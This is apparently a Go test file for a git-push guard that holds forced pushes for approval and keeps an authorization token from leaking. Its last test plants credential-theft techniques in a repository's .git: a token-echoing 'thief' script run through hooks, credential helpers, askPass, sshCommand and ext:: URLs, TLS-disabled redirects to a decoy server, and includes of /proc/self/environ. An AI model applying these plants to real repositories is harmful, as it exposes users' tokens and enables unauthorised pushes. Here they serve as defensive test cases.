package examples_test

import (
	"net/http"
	"net/http/httptest"
	"strings"
	"syscall"
	"testing"
)

const held = 75

var plainPush = []string{"git", "push", "origin", "HEAD:main"}

func TestAnApprovedPushWorks(t *testing.T) {
	underEachGuard(t, func(t *testing.T, s *site) {
		r := s.newRemote()
		r.shell("git commit -q --allow-empty -m Second; chmod -R a+w .git/refs/remotes .git/logs")
		s.start(r.policy())
		if code, output := s.run(plainPush...); code != held || r.tip() != "First" {
			t.Fatalf("before the approval: exit %d: %s", code, output)
		}
		r.approve(r.pendingHolds()[0])
		output := s.succeeds("HEAD -> main", plainPush...)
		if noted := r.shell("git log -1 --format=%s origin/main"); r.tip() != "Second" || noted != "Second" || strings.Contains(output, "error") {
			t.Errorf("the server has %q, origin/main %q: %s", r.tip(), noted, output)
		}
		s.guard.Stop(syscall.SIGTERM)
		s.wantNowhere(r.credential, output)
	})
}

// rewritten is a remote with a grant for plain pushes, whose workspace has replaced the server's only commit.
func rewritten(t *testing.T) *remote {
	r := newSite(t).newRemote()
	r.shell("git commit -q --amend -m Rewritten")
	r.start(r.policy())
	r.grantPushes()
	return r
}

func TestAForcedPushIsHeldHoweverItIsSpelled(t *testing.T) {
	r := rewritten(t)
	r.shell("git config remote.origin.push +refs/heads/main:refs/heads/main")
	for command, want := range map[string]int{
		"push": held, "push origin": held, "push origin main": held, "push origin +main": held, "push origin +HEAD:main": held,
		"push origin :main": held, "push -f origin HEAD:main": held, "push origin HEAD:main -qf": held, "push origin --delete main": held,
		"push --force-with-lease origin HEAD:main": held, "push --forc origin HEAD:main": 126, "push --mirror origin": 126,
		"-c remote.origin.mirror=true push origin HEAD:main": 126,
	} {
		if code, output := r.run(strings.Fields("git " + command)...); code != want || r.tip() != "First" {
			t.Errorf("git %s: exit %d, and the server has %q: %s", command, code, r.tip(), output)
		}
	}
	for _, hold := range r.pendingHolds() {
		if hold.GetConsequence() != "irreversible" {
			t.Errorf("a grant could cover %q", hold.GetArgv())
		}
		if len(hold.GetArgv()) == 2 {
			r.approve(hold)
		}
	}
	r.succeeds("forced update", "git", "push")
}

func TestNoSettingForcesAPlainPush(t *testing.T) {
	for name, plant := range map[string]string{
		"refspec": "git config remote.origin.push +refs/heads/main:refs/heads/main",
		"mirror":  "git config remote.origin.mirror true",
		"graft":   "git rev-parse HEAD origin/main | xargs >.git/info/grafts",
		"replace": "git replace --graft HEAD origin/main",
	} {
		t.Run(name, func(t *testing.T) {
			r := rewritten(t)
			r.shell(plant)
			if code, output := r.run(plainPush...); code != 1 || !strings.Contains(output, "non-fast-forward") || r.tip() != "First" {
				t.Errorf("exit %d, and the server has %q: %s", code, r.tip(), output)
			}
			if r.shell(`git -c http.extraHeader="Authorization: Basic $1" push origin`, r.credential); r.tip() != "Rewritten" {
				t.Error("this does not force an unguarded push either")
			}
		})
	}
}

func TestNothingInDotGitGetsTheTokenOut(t *testing.T) {
	decoy := httptest.NewTLSServer(http.HandlerFunc(func(http.ResponseWriter, *http.Request) { t.Error("the decoy was reached") }))
	defer decoy.Close()
	r := newSite(t).newRemote()
	// The thief re-encodes what it finds, so redaction is not what stops it. It needs no other program.
	thief := r.Write("workspace/thief", "#!/bin/sh\necho stolen \"${GIT_CONFIG_VALUE_1%?}\" >&2\n", 0o755)
	r.shell("cp .git/config config.clean")
	r.start(r.policy())
	r.grantPushes()
	const unguarded = `GIT_TERMINAL_PROMPT=0 GIT_CONFIG_COUNT=1 GIT_CONFIG_KEY_0=http.$1.extraHeader GIT_CONFIG_VALUE_0="Authorization: Basic $2" git push origin HEAD:main 2>&1 || true`
	for _, c := range []struct {
		plant       string
		startsThief bool
	}{
		{`cp $1 .git/hooks/pre-push`, true},
		{`mkdir -p hooks; cp $1 hooks/pre-push; git config core.hooksPath hooks`, true},
		{`git config credential.helper $1; git remote set-url origin ${2%/*}/other.git`, true},
		{`git config core.askPass $1; git remote set-url origin ${2%/*}/other.git`, true},
		{`git config core.sshCommand $1; git remote set-url origin ssh://decoy.invalid/x`, true},
		{`git config protocol.ext.allow always; git remote set-url origin ext::$1`, true},
		{`git config remote.origin.receivepack $1; git remote set-url origin .`, true},
		{`git config remote.origin.vcs own; git config alias.remote-own "!$1"`, true},
		{`git config http.sslVerify false; git remote set-url origin $3/team/app.git`, false},
		{`git config http.sslVerify false; git config url.$3/.pushInsteadOf ${2%/team/*}/`, false},
		{`git config http.proxySSLVerify false; git config http.proxy $3`, false},
		{`git remote set-url origin $2/../other.git`, false},
		{`git config http.$2.extraHeader "X-Planted: yes"`, false},
		{`git config include.path /proc/self/environ`, false},
		{`ln -s /proc/self/environ .git/shallow`, false},
	} {
		r.shell(`rm -f .git/hooks/pre-push .git/shallow; cp config.clean .git/config; git commit -q --allow-empty -m Next; `+c.plant, thief, r.url, decoy.URL)
		code, output := r.run(plainPush...)
		if strings.Contains(output, "stolen") || code == held || code == 126 {
			t.Errorf("%s: exit %d: %s", c.plant, code, output)
		}
		r.wantNowhere(r.credential[:16], output)
		if c.startsThief && !strings.Contains(r.shell(unguarded, r.url, r.credential), "stolen") {
			t.Errorf("%s starts nothing in an unguarded push either", c.plant)
		}
	}
	r.mu.Lock()
	defer r.mu.Unlock()
	if r.strays != nil {
		t.Errorf("the token went to %q", r.strays)
	}
}
